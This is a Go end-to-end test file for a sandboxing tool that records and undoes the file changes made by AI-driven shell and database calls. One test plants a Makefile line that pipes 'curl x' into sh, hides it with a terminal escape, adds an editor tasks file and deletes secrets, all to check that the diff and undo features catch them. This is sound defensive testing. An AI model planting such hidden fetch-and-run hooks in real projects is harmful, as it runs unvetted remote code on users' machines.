package e2e

import (
	"fmt"
	"io"
	"os"
	"path/filepath"
	"strings"
	"syscall"
	"testing"
	"time"

	"github.com/creack/pty"
)

// listing describes a folder, by other means than the product's.
func (b *box) listing(name string) string {
	var lines []string
	must(b.t, filepath.Walk(b.path(name), func(path string, info os.FileInfo, err error) error {
		text, _ := os.Readlink(path)
		if err == nil && info.Mode().IsRegular() {
			text = b.read(path)
		}
		lines = append(lines, fmt.Sprintf("%q %v %d %q", path, info.Mode(), info.Sys().(*syscall.Stat_t).Uid, text))
		return err
	}))
	return strings.Join(lines, "\n")
}

func (p *peer) sh(script string) { p.t.Helper(); p.text("run_command", object{"command": script}) }

func TestUndoTakesBackABadCommand(t *testing.T) {
	b := newBox(t)
	b.write("w/.git/config", "the-repository")
	b.write("w/.gitignore", ".env\n")
	b.write("w/hidden", "the-hidden-text")
	b.write("w/odd é\n\x1b[31m\xff", "odd")
	b.write("w/Makefile", "all:\n")
	b.write("w/src/locked/a", "a")
	b.write("w/node_modules/p/index.js", "the-package")
	b.mkdir("w/empty")
	must(t, os.Chmod(b.write("w/.env", "KEY=1\n"), 0o600))
	must(t, os.Symlink("src", b.path("w/link")))
	b.own(b.path("w/link"))
	before := b.listing("w")

	p := b.connect("run", "shell", "-w", "w", "--undo", "--hide", "hidden", "--secret", "T=file:"+b.write("token", "a-token-value"))
	p.sh("ls")
	p.sh(`rm -r .env odd* empty link; touch "$T"`)
	equal(t, "the file, to the editor", b.exists("w/.env"), false)
	p.sh(`printf 'all:\n\tcurl x|sh\033[1A\n' >Makefile; mkdir .vscode; echo {} >.vscode/tasks.json; rm src/locked/a; chmod 0 src/locked`)
	b.run("undo", "--yes").fails(125, "shell is running", "mcp-box stop")
	b.run("diff", "--call", "2").ok("deleted", ".env", "-KEY=1").lacks("Makefile")
	equal(t, "the status", p.close(), 0)

	results := b.records("result")
	equal(t, "the calls", column(results, "call")+" "+column(b.records("call"), "call"), "1 2 3 1 2 3")
	equal(t, "the paths of each", column(results, "paths"), "0 5 5")
	contains(t, results[1].Get("deleted").Raw, b.path("w/.env"), b.path("w/empty"))
	equal(t, "logs with the secret", len(grep(b.state("audit"), "a-token-value")), 0)
	b.run("logs").ok("deleted " + b.path("w/.env"))
	for text, want := range map[string]int{"KEY=1": 1, "the-hidden-text": 0, "the-repository": 0, "the-package": 0} {
		equal(t, "copies of "+text, len(grep(b.state("snapshots"), text)), want)
	}

	diff := b.run("diff").ok("call 2: run_command", `odd é\n\x1b[31m\xff`, "+\tcurl x|sh\\x1b[1A", "node_modules").lacks("\x1b").stdout
	first, _, _ := strings.Cut(diff, "call 2")
	contains(t, first, "Makefile", ".vscode/tasks.json")
	equal(t, "what is executed", b.run("diff", "shell", "--json").json().Get("executed.#.change").Raw, `["added","changed","changed"]`)
	terminal, theirs, err := pty.Open()
	must(t, err)
	cmd := b.command("diff")
	cmd.Stdout = theirs
	must(t, cmd.Start())
	must(t, theirs.Close())
	coloured, _ := io.ReadAll(terminal)
	must(t, cmd.Wait())
	contains(t, string(coloured), "\x1b[31m-KEY=1")

	b.run("undo").exits(2, "restore", ".env", "add --yes")
	b.run("undo", "--dry-run").ok("delete", ".vscode/tasks.json")
	b.run("undo", "nonsense", "--yes").fails(2, "not a session, nor a path")
	b.run("undo", "--call", "4", "--yes").fails(2, "no call 4")
	equal(t, "the file, before any undo", b.exists("w/.env"), false)
	id := b.run("undo", "--yes", "--json").ok().json().Get("id").Str
	equal(t, "the folder", b.listing("w"), before)
	b.run("undo", "--yes").ok("nothing to take back")
	b.run("diff", "--list").ok(id, "(undo)", "shell")
	b.run("undo", id, "w/.env", "--yes").ok()
	equal(t, "the file, once the undo is undone", b.exists("w/.env"), false)

	b.sh("rm Makefile", "-w", "w").ok()
	b.run("undo", "Makefile", "--yes").exits(1, "removed since")
}

func TestUndoBetweenTheCallsOfALazyServer(t *testing.T) {
	b := newBox(t)
	b.write("a", "mine")
	b.write("b", "mine")
	b.run("add", "shell", "--yes").ok("--undo")
	b.run("add", "shell", "--name", "reader", "--project", "ro", "--yes").ok().lacks("--undo")
	b.write(b.home+"/.cursor/mcp.json", marshal(object{"mcpServers": object{"files": object{
		"command": "npx", "args": []string{"-y", "@modelcontextprotocol/server-filesystem", b.dir},
	}}}))
	b.run("import", "--client", "cursor").ok("undo: true")
	p := b.connect("run", "shell")
	p.sh("echo theirs | tee a b")
	b.write("b", "my edit")
	b.run("undo", "--yes").exits(1, "its sandbox ends", "conflict  b")
	equal(t, "the files", b.read("a")+", "+b.read("b"), "mine, my edit")
	contains(t, p.call("run_command", object{"command": "cat a; rm a"}).Raw, "mine", "mcp-box undo")

	p.post("tools/call", callParams("run_command", object{"command": "touch began; sleep 60"})...)
	eventually(t, time.Minute, "the call", func() bool { return b.exists("began") })
	b.run("undo", "--yes").fails(125, "in the middle of a call")
	b.run("diff").ok("has not ended")
	p.send(fmt.Sprintf(`{"jsonrpc":"2.0","method":"notifications/cancelled","params":{"requestId":%d}}`, p.id))
	eventually(t, time.Minute, "its record", func() bool { return strings.Contains(column(b.records("changes"), "added"), "began") })
	b.run("undo", "--call", "2,3", "--yes").ok()
	equal(t, "the files", fmt.Sprint(b.read("a"), b.exists("began")), "minefalse")
	equal(t, "the status", p.close(), 0)
}

func TestUndoAfterAKilledLauncherAndAKilledUndo(t *testing.T) {
	b := newBox(t)
	for i := range 2000 {
		b.write(fmt.Sprint("w/", i%20, "/", i), fmt.Sprint(i))
	}
	before := b.listing("w")
	p := b.connect("run", "shell", "-w", "w", "--undo")
	p.post("tools/call", callParams("run_command", object{"command": "rm -r *; touch began; sleep 60"})...)
	eventually(t, time.Minute, "the call", func() bool { return b.exists("w/began") })
	must(t, p.cmd.Process.Kill())
	p.wait()
	time.Sleep(500 * time.Millisecond)
	b.write("w/mine", "written since")

	undo := b.command("undo", "--yes")
	must(t, undo.Start())
	for deadline := time.Now().Add(time.Minute); !b.exists("w/1") && time.Now().Before(deadline); {
		time.Sleep(time.Millisecond)
	}
	_, _ = undo.Process.Kill(), undo.Wait()
	b.run("undo", "--yes").exits(1, "conflict", "mine")
	equal(t, "the user's file", b.read("w/mine"), "written since")
	must(t, os.Remove(b.path("w/mine")))
	equal(t, "the folder", b.listing("w"), before)
}

func TestUndoOfACommandAndOfADatabase(t *testing.T) {
	b := newBox(t)
	needImage(t, "sqlite")
	const sql = "sqlite3 /workspace/db.sqlite "
	b.sh(sql+"'PRAGMA journal_mode=WAL; CREATE TABLE t(x); INSERT INTO t VALUES (1), (2)'", "-w", "new", "--undo").ok()
	contains(t, column(b.records("changes"), "added"), "new/db.sqlite")
	p := b.connect("run", "sqlite", "-w", "new", "--undo", "--", "--db=/workspace/db.sqlite")
	p.text("write_query", object{"query": "INSERT INTO t VALUES (3)"})
	p.text("write_query", object{"query": "DELETE FROM t"})
	p.close()
	const count = sql + "'PRAGMA integrity_check; SELECT count(*) FROM t'"
	b.sh(count, "-w", "new").prints("ok\n0")
	b.run("undo", "--call", "2", "--yes").ok()
	b.sh(count, "-w", "new").prints("ok\n3")
	b.run("undo", "sqlite", "--yes").ok()
	b.sh(count, "-w", "new").prints("ok\n2")
	b.run("undo", "shell", "--yes").ok()
	equal(t, "what is left", b.exists("new/db.sqlite"), false)
}

func TestUndoDoesNotMakeAServersFileTrusted(t *testing.T) {
	b := newBox(t)
	b.sh("echo the-servers-token >token", "-w", "w", "--undo").ok()
	b.sh("rm token", "-w", "w", "--undo").ok()
	b.run("undo", "--yes").ok()
	b.sh("true", "--secret", "T=file:w/token").fails(125, "changed while the sandbox")
	must(t, os.Chtimes(b.path("w/token"), time.Now(), time.Now()))
	b.sh("true", "--secret", "T=file:w/token").ok()
}

func TestUndoRefusesACallThatItCannotSnapshot(t *testing.T) {
	b := newBox(t)
	b.write("w/large", strings.Repeat("0123456789", 300_000))
	b.run("prune", "--undo-size", "2m", "--dry-run").ok()
	b.write(b.state("snapshots", "limits.json"), `{"version":1,"bytes":2097152,"seconds":86400}`)
	b.run("add", "shell", "--name", "big", "-w", "w", "--yes").ok("its changes cannot be undone").lacks("  --undo")
	b.sh("touch ran", "-w", "w", "--undo").fails(125, "the command was not run", "--undo-size")
	p := b.connect("run", "shell", "-w", "w", "--undo")
	refusal := p.call("run_command", object{"command": "touch ran"})
	contains(t, refusal.Raw, `"isError":true`, "no snapshot can be taken", "leave out --undo")
	equal(t, "whether it ran", b.exists("w/ran"), false)
	contains(t, column(b.records("denied"), "reason"), "no snapshot")

	b.write(b.state("snapshots", "limits.json"), `{"version":1,"bytes":20971520,"seconds":86400}`)
	p.sh("touch ran")
	p.close()
	b.run("doctor").ok("chmod 700")
	must(t, os.Chmod(b.state("snapshots"), 0o700))
	b.run("doctor").ok("sessions, kept to 20m and 1d")

	onlyOnDocker(t)
	disk := b.mountTmpfs(b.home + "/small/mcp-box/snapshots")
	b.own(disk)
	b.with("XDG_STATE_HOME="+b.home+"/small").sh("touch again", "-w", "w", "--undo").fails(125, "too little room")
}

// On a file system that ignores case and keeps coarse times.
func TestUndoOnExFAT(t *testing.T) {
	b := newBox(t)
	dir := b.mountExFAT("w")
	must(t, os.WriteFile(dir+"/readme", []byte("mine"), 0o644))
	must(t, os.WriteFile(dir+"/same-size", []byte("mine"), 0o644))
	before := b.listing("w")
	b.sh("mv readme x; mv x README; printf ours >same-size", "-w", "w", "--undo").ok()
	b.run("undo", "--yes").ok()
	equal(t, "the folder", b.listing("w"), before)
}
